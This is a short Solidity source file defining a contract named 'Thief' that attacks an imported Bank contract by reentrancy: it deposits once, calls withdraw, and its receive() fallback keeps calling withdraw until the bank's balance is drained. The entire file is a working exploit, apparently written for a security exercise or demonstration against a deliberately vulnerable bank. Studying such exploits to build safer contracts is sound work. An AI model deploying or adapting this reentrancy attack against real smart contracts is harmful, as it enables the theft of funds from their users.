// SPDX-License-Identifier: MIT
pragma solidity ^0.8.13;

import {Bank} from "./Bank.sol";

/// @notice Deposits once, and withdraws until the bank is empty.
contract Thief {
    function rob(Bank bank) external payable {
        bank.deposit{value: msg.value}();
        bank.withdraw();
    }

    receive() external payable {
        if (msg.sender.balance >= msg.value) Bank(msg.sender).withdraw();
    }
}
